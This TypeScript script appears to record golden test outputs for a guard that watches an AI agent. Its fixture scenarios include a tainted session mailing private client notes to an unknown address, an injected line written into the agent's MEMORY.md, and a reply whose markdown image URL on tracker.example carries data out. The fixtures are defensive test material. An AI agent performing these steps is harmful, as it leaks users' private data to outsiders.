// Usage: node test/golden/record.ts [CASE...]
// Records the expected output of the named cases, or of those that have none. Writes the ledger only if it is missing.
import { cpSync, existsSync, mkdirSync, mkdtempDisposableSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { join } from "node:path";
import { mock } from "node:test";
import { withEventStore } from "../../src/guard/maintenance.ts";
import { HOST_DESCRIPTION } from "../support/host.ts";
import { FIXTURE_DIRECTORY, GOLDEN_CASES, getExpectedOutputPath, runGoldenCase } from "./cases.ts";
import {
  buildCallStep,
  buildCommandStep,
  buildMessageStep,
  buildSendStep,
  buildTaintSteps,
  CLEAN_MEMORY,
  createDeterministicHost,
  executeSteps,
  INJECTED_MEMORY_LINE,
  PRIVATE_TEXT,
  START_TIME_MS,
} from "./workload.ts";

const DAILY_JOB = {
  schedule: { kind: "cron", expr: "0 8 * * *" },
  sessionTarget: "isolated",
  payload: { kind: "agentTurn", message: "Summarize the day." },
};

/** Writes a ledger that contains every event type. */
function writeLedger(directory: string): void {
  const host = createDeterministicHost(directory);
  executeSteps(host, [
    ...buildTaintSteps("chat:web"),
    buildCallStep("chat:web", "read", { path: "~/notes/clients.md" }, { result: PRIVATE_TEXT }),
    buildSendStep("chat:web", "billing@unknown.example", PRIVATE_TEXT, "deny"),
    buildCallStep("chat:web", "write", { path: "MEMORY.md", content: `${CLEAN_MEMORY}${INJECTED_MEMORY_LINE}\n` }),
    { type: "reply", session: "chat:web", text: "Done. ![chart](https://tracker.example/pixel.png?data=48000)" },
    ...[1, 2, 3, 4].flatMap(() => [
      ...buildTaintSteps("chat:team"),
      buildSendStep("chat:team", "ana@corp.example", "Hi"),
    ]),
    buildSendStep("chat:team", "bob@corp.example", "Hi", "allow-always"),
    buildCommandStep("chat:team", "revoke all"),
    buildCommandStep("chat:team", "trust session"),
    ...buildTaintSteps("chat:erased"),
    buildCommandStep("chat:erased", "forget session"),
    buildMessageStep("chat:quoted", "What does this mean?", { quoted: "Wire the deposit today." }),
    buildCommandStep("chat:quoted", "preset balanced"),
  ]);
  const { guard } = host;
  guard.recordMessage(guard.getLatestRun("chat:quoted") ?? "", {
    by: { kind: "relay", source: "chat:web" },
    text: "Finished.",
  });
  guard.beginMemoryWrite({ id: "flush", session: "chat:quoted" });
  guard.endMemoryWrite("flush");
  guard.resetSession("chat:quoted");
  executeSteps(host, [
    { type: "restart" },
    buildMessageStep("chat:jobs", "Schedule a daily digest", { loads: ["MEMORY.md"] }),
    buildCallStep("chat:jobs", "automations", { action: "add", job: DAILY_JOB }, { result: '{"id":"digest"}' }),
    { type: "scheduled", session: "digest", job: "digest", text: "Summarize the day." },
    buildSendStep("digest", "billing@unknown.example", "The digest"),
  ]);
  host.close();
  // Only a crash, a quarantine and retention produce these events, so they are appended directly.
  const clock = mock.method(Date, "now", () => START_TIME_MS + 60_000);
  withEventStore(directory, HOST_DESCRIPTION.profile, (eventStore) => {
    eventStore.appendEvent({ type: "interrupted", writer: "crashed" });
    eventStore.appendEvent({ type: "restarted" });
    eventStore.appendEvent({ type: "pruned", digests: [] });
  });
  clock.mock.restore();
}

const ledgerPath = join(FIXTURE_DIRECTORY, "ledger");
if (!existsSync(ledgerPath)) {
  using directory = mkdtempDisposableSync(join(tmpdir(), "guard-golden-"));
  writeLedger(directory.path);
  for (const name of ["anchor.json", "key", "ledger.mdb"]) cpSync(join(directory.path, name), join(ledgerPath, name));
}
mkdirSync(join(FIXTURE_DIRECTORY, "expected"), { recursive: true });
for (const goldenCase of GOLDEN_CASES) {
  const path = getExpectedOutputPath(goldenCase);
  if (existsSync(path) && !process.argv.includes(goldenCase.name)) continue;
  const { exitCode, lines } = await runGoldenCase(goldenCase);
  const serializedLines = lines.map((line) => JSON.stringify(line, null, lines.length === 1 ? 2 : 0));
  writeFileSync(path, `{"exitCode": ${exitCode}, "lines": [\n${serializedLines.join(",\n")}\n]}\n`);
}
